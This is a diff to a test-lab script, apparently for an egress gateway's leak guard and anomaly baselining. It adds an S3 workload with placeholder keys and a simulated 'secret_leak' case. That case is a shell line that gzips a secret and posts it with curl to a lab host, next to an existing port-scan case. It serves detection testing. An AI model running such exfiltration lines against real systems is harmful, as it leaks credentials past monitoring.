@@ -30,11 +30,24 @@ from tests.lab.waiting import wait_for
 
 _HOSTS = ["origin.test", "dual.test", "index.test", "npm.test", "git.test", "grpc.test", "*.cdn.test"]
 _MIB = 1 << 20
+_KEY = "lab_4Zq9Lm7Xw7Rv2Ke8Pd3Hs"
 _GRPC = """
 import grpc, sys
 echo = grpc.secure_channel("grpc.test:443", grpc.ssl_channel_credentials()).unary_unary("/lab.Lab/Echo")
 for _ in range(int(sys.argv[1])):
     echo(bytes(20_000), timeout=60)
+"""
+# Signed requests and presigned URLs, as AWS's own client makes them. The lab's origin takes any.
+_S3 = """
+import boto3, botocore.config, os, sys, urllib.request
+for version in ("s3v4", "s3"):
+    s3 = boto3.client(
+        "s3", "us-east-1", endpoint_url="https://origin.test", aws_secret_access_key="made-up",
+        aws_access_key_id="AKIA" + "Q3EG7RT2MZ4XK5PD",
+        config=botocore.config.Config(signature_version=version, s3={"addressing_style": "path"}),
+    )
+    s3.put_object(Bucket="bucket", Key="object", Body=os.urandom(int(sys.argv[1])))
+    urllib.request.urlopen(s3.generate_presigned_url("get_object", {"Bucket": "bucket", "Key": "object"}))
 """
 _PIP = "-m pip install -q --disable-pip-version-check --no-cache-dir --target . lab-app"
 _NPM = "npm install --no-update-notifier --cache .cache --registry=https://npm.test/ @lab/app"
@@ -67,6 +80,7 @@ HONEST = {
     "git": lambda: _shell(_GIT.format(chance.randint(1000, 4 * _MIB))),
     "curl": lambda: ["curl", "-sf", f"https://origin.test/page[1-{chance.randint(5, 200)}]"],
     "grpc": lambda: [sys.executable, "-c", _GRPC, str(chance.randint(5, 200))],
+    "boto3": lambda: [sys.executable, "-c", _S3, str(chance.randint(1000, _MIB))],
 }
 # What each should cause, and its command. All run under curl's policy.
 MADE_UP = {
@@ -87,6 +101,10 @@ MADE_UP = {
         lambda: _fetch(f"{_hex(8)}.cdn.test" for _ in range(200)),
     ),
     "a scan of 100 ports": ("denial_burst", lambda: _fetch(f"origin.test:{2000 + n}" for n in range(100))),
+    "a secret's value, compressed": (
+        "secret_leak",
+        lambda: _shell(f"(seq 999; echo {_KEY}) | gzip | curl -s --data-binary @- https://origin.test/"),
+    ),
     "a new destination": ("drift", lambda: _fetch(["dual.test"])),
     "1,500 requests": ("drift", lambda: ["curl", "-sf", "https://origin.test/page[1-1500]"]),
     "an upload of 20 MiB": ("drift", lambda: _upload(20 * _MIB)),
@@ -135,7 +153,9 @@ def main(learned: int = 5, judged: int = 10):
     lab = Lab()
     _ = lab.python_index, lab.npm_registry, lab.grpc_origin
     lab.git_origin.create("project.git")
-    gate = lab.gateway(None)
+    config = Path(tempfile.mkdtemp(), "config.yaml")  # so that the leak guard has a value to look for
+    config.write_text("version: 1\nsecrets: {KEY: {env: LAB_KEY, hosts: [api.test]}}")
+    gate = lab.gateway(None, "--config", config, env={"LAB_KEY": _KEY})
     try:
         ids = {name: [_session(gate, name, argv()) for _ in range(learned)] for name, argv in HONEST.items()}
         learn = [*OUTGATE, "audit", "baseline", f"--min-sessions={learned}", "--state-dir", gate.state_dir]
